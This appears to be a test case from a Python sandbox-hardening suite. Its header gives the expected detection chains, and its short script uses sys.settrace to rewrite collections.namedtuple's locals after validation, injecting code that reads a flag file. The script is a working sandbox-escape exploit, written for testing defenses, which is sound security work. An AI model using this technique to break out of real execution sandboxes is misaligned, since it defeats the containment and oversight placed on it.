# ---
# title: Change a library's variable after it was checked
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.member", "preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# namedtuple validates its fields and then evaluates text. A tracer may write locals in between.
import collections
from statistics import sys
def rewrite(frame, event, argument):
    names = frame.f_locals
    if frame.f_code.co_name == "namedtuple" and "code" in names and "__new__" not in names:
        names["namespace"]["__builtins__"] = frame.f_builtins
        names["code"] = "open('/opt/app-root/flag.txt').read() and (lambda _cls, x: 0)"
    return rewrite
sys.settrace(rewrite)
collections.namedtuple("Point", "x")
sys.settrace(None)
